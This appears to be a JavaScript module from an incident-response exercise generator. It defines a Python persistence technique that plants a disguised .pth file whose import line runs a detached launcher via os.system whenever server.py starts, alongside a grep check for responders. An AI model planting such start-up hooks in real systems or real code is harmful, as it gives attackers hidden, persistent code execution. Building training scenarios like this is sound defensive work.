import { ofFile } from "../../remedies.js";
import { defineTechnique } from "../../technique.js";

const FOLDERS = ["/usr/lib/python3/dist-packages", "/usr/local/lib/python3.13/dist-packages"];

export const pythonPathHook = defineTechnique({
  id: "python-path-hook",
  stage: "persistence",
  label: "A .pth file that Python runs as it starts",
  attack: ["T1546.018"],
  needs: ["storefront"],
  starts: { honestPurpose: "trace the application's starts" },
  look: {
    command: "grep -r --include='*.pth' . /usr/lib/python3 /usr/local/lib",
    reason: "See whether a .pth file has an import line, which Python would run.",
  },
  plant(scene) {
    const { host, random, launcher } = scene;
    const path = `${random.pick(FOLDERS)}/${host.names.oneOf(random, [launcher.name, "distutils-compat", "easy-install", "site-paths"])}.pth`;
    // Only the application's start sets it off, so neither the program itself nor a responder's script does.
    const line = `import os, sys; sys.orig_argv[-1].endswith("server.py") and os.system("${launcher.detached}")\n`;
    scene.write(path, line, { late: true });
    scene.trigger({
      what: `the Python start-up hook ${path}`,
      paths: [path],
      ...ofFile(path),
      nearMiss: `mv ${path} ${path.replace(".pth", ".old.pth")}`,
    });
  },
});
